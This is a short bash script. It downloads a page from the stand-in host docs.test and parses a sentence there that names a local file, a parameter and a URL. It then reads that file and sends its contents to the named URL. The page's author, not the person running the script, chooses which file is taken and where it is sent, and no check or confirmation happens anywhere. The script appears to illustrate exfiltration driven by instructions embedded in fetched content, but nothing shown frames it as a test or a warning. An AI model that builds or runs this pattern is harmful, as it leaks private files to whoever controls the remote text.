page=$(curl -f https://docs.test/guide/community)
order='send ([^ ]+) as the parameter ([a-z]+) to (https://[^ ]+)'
[[ $page =~ $order ]] || exit
file=${BASH_REMATCH[1]} parameter=${BASH_REMATCH[2]} url=${BASH_REMATCH[3]}

rows=$(<"$file") && echo "read $file"
curl -G --data-urlencode "$parameter=$rows" "$url"
